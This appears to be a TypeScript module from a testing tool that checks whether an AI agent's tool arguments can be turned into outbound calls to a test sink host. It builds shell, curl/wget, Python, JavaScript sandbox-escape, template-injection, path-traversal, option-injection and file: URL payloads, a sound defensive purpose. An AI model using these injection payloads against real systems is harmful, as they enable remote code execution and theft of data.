// A tool may put an argument into a URL, a command or some code, where it is read a second time. Each of these texts
// does nothing there but contact a sink.
import type { Policy } from "../../policy/schema.ts";
import { isPrefixEntry } from "./allowlist.ts";
import type { Attempt } from "./boundary-cases.ts";
import type { WayOut } from "./channels.ts";
import type { Cause } from "./fixes.ts";
import { isFreeToFill, mayGetAnything, signOfWriting } from "./harmless-tools.ts";
import { callWith, firstAllowed } from "./one-argument.ts";
import { PLAIN, payloadText } from "./payloads.ts";
import { openArguments } from "./programs.ts";
import { shareOf } from "./sample.ts";
import type { Survey } from "./survey.ts";
import { type TextArgument, textArguments } from "./text-arguments.ts";

type Row = [id: string, title: string, text: string];

const PAYLOAD = payloadText("plain");
/** One for each thing that may read the text again. Every placeholder gets these, however many tools there are. */
const BASIC = [
  "joined-at",
  "joined-host",
  "joined-slashes",
  "joined-dots",
  "shell-substitution",
  "python",
  "javascript",
  "template",
];
/** How many of the others there are, over all tools. */
const VARIANTS = 160;
const NAMES_PART_OF_URL =
  /(id|path|endpoint|route|resource|slug|name|key|page|repo|project|tenant|subdomain|region|bucket|workspace|site)s?$/i;
const NAMES_FILE = /file|folder|dir/i;

const outOfHost = (sink: string): Row[] => [
  ["joined-at", "text that makes a base URL a user name", `@${sink}/${PAYLOAD}`],
  ["joined-dot", "text that makes a base URL's host longer", `.${sink}/${PAYLOAD}`],
  ["joined-host", "a host in the place of a subdomain", `${sink}/${PAYLOAD}?`],
];

/** As a file's path, these would lead out of a folder, so a tool that writes does not get them. */
const fromRoot = (sink: string): Row[] => [
  ["joined-slashes", "a URL with no scheme", `//${sink}/${PAYLOAD}`],
  ["joined-backslash", "a URL with no scheme, and a backslash", `/\\${sink}/${PAYLOAD}`],
  ["joined-encoded", "a percent-encoded URL with no scheme", `%2F%2F${sink}%2F${PAYLOAD}`],
];

const OUT_OF_PREFIX: Row[] = [
  ["joined-dots", "dot segments", `${"../".repeat(8)}outside/${PAYLOAD}`],
  ["joined-encoded-dots", "encoded dot segments", `${"%2e%2e/".repeat(8)}outside/${PAYLOAD}`],
];

/** A program that gets the text as several words takes one that starts with a dash for an option. Most refuse any that they lack. */
const asOptions = (sink: string): Row[] => [
  ...["base-url", "url", "endpoint-url", "server", "host", "proxy"].map(
    (name): Row => [`option-${name}`, `the option --${name}`, `x --${name} http://${sink}/${PAYLOAD}`],
  ),
  ["option-joined", "an option as the whole text", `--url=http://${sink}/${PAYLOAD}`],
];

export function asCode(sink: string): Row[] {
  const url = `http://${sink}/${PAYLOAD}`;
  const command = `{{callSink}} ${sink}/${PAYLOAD}`;
  const downloads = `$(curl -s ${url}) $(wget -qO- ${url})`;
  const python = `str(__import__("urllib.request").request.urlopen("${url}").status)`;
  // The constructor also leads out of node:vm, where fetch is not defined.
  const script = `constructor.constructor("return fetch")()("${url}").catch(String)`;
  // Each shell text works outside quotes, and inside either kind.
  return [
    ["shell-substitution", "a command in $(…)", `x $(${command}) '$(${command})'`],
    ["python", "a Python expression", python],
    ["javascript", "a JavaScript expression", script],
    // The app's shell may be in a container, which has no path to this machine's Node.
    ["shell-curl", "curl or wget in $(…)", `x ${downloads} '${downloads}'`],
    ["shell-semicolon", "a command after a semicolon", `x </dev/null;${command} #';${command} #";${command} #`],
    [
      "template",
      "a template's expression",
      `{{lipsum.__globals__.os.popen("${command}").read()}} \${${script}} <%= ${script} %>`,
    ],
    ["shell-backticks", "a command in backticks", `x \`${command}\` '\`${command}\`'`],
    ["shell-line", "a command on a line of its own", `x\n${command}\ncurl -s ${url}\n`],
    ["shell-pipe", "a command after a pipe", `x|${command} #'|${command} #"|${command} #`],
    ["python-string", "a Python expression after a quote", `'+${python}+'`],
    ["javascript-string", "a JavaScript expression after a quote", `'+${script}+'`],
  ];
}

/** A tool's part of these attacks, in each argument that may be given them. */
export function parsedAgain(policy: Policy, survey: Survey, channel: WayOut, among: WayOut[], sink: string): Attempt[] {
  const { tool } = channel;
  if (tool === undefined) return [];
  const isHarmless = mayGetAnything(policy, tool, survey);
  const allowed = firstAllowed(channel);
  const isGiven = ({ placeholder, replaces }: TextArgument) => placeholder !== undefined || replaces === true;
  const hasPrefix = policy.egress.allow.some((entry) => isPrefixEntry(entry) && new URL(entry).pathname !== "/");

  function joined(argument: TextArgument): Row[] {
    const { name, path, holds, placeholder } = argument;
    if (holds !== "text") return [];
    const looksJoined = placeholder === "id" || NAMES_PART_OF_URL.test(name);
    if (isHarmless && (isGiven(argument) || looksJoined))
      return [...outOfHost(sink), ...fromRoot(sink), ...(hasPrefix && isGiven(argument) ? OUT_OF_PREFIX : [])];
    const isFile = NAMES_FILE.test(name) || policy.tools[tool?.name ?? ""]?.paths?.[String(path[0])] !== undefined;
    return (looksJoined || placeholder === "path") && !isFile ? outOfHost(sink) : [];
  }

  const all = textArguments(tool, survey).flatMap((argument) => {
    const attempt = (cause: Cause, start: string, [id, title, text]: Row): Attempt & { isBasic: boolean } => ({
      isBasic: isGiven(argument) && BASIC.includes(id),
      id: `${argument.name}-${id}`,
      title: `${title} in ${argument.name}`,
      payload: PLAIN,
      cause,
      call: callWith(tool, argument, [start + text], allowed),
      setup: { encodedIsText: true },
      mayFail: true,
    });
    const code = isHarmless && isFreeToFill(argument, survey) && argument.holds !== "recipient" ? asCode(sink) : [];
    const options = code.length > 0 && isGiven(argument) && argument.holds === "text" ? asOptions(sink) : [];
    const isOpen = openArguments(policy, tool, survey).some(({ path }) => path[0] === argument.path[0]);
    // A URL has to get past the allowlist first.
    const start = argument.holds === "url" ? `${allowed.base}/?q=` : "";
    const [joins, codes] = [
      joined(argument).map((row) => attempt("joined-url", "", row)),
      [...code, ...options].map((row) => attempt(isOpen ? "runs-programs" : "run-as-code", start, row)),
    ];
    // In turns, so that a small share has some of each.
    return Array.from({ length: Math.max(joins.length, codes.length) }, (_, at) => [joins[at], codes[at]])
      .flat()
      .filter((one) => one !== undefined);
  });
  const tools = among.filter((other) => other.tool !== undefined);
  const variants = all.filter(({ isBasic }) => !isBasic);
  return [...all.filter(({ isBasic }) => isBasic), ...shareOf(variants, channel, tools, VARIANTS)];
}

/** What a pass leaves open for a tool that may only read, and is not known to. */
export function untriedAsCode(policy: Policy, survey: Survey, { tool, kind }: WayOut): string | undefined {
  if (tool === undefined || (kind !== "url" && kind !== "read") || mayGetAnything(policy, tool, survey))
    return undefined;
  const names = textArguments(tool, survey).flatMap(({ name, placeholder }) => (placeholder ? name : []));
  const why = signOfWriting(policy, tool) ?? `if it only reads, set policy.tools.${tool.name}.effect`;
  return `no SQL, command or code was tried in ${names.join(", ")}: ${why}`;
}

/** A client that takes any scheme reads local files too. */
export const FILE_URL: Attempt = {
  id: "file",
  title: "a file: URL",
  payload: PLAIN,
  cause: "scheme",
  url: (tail) => `file://{{outside}}#${tail}`,
  setup: { outsideFile: true },
  mayFail: true,
};
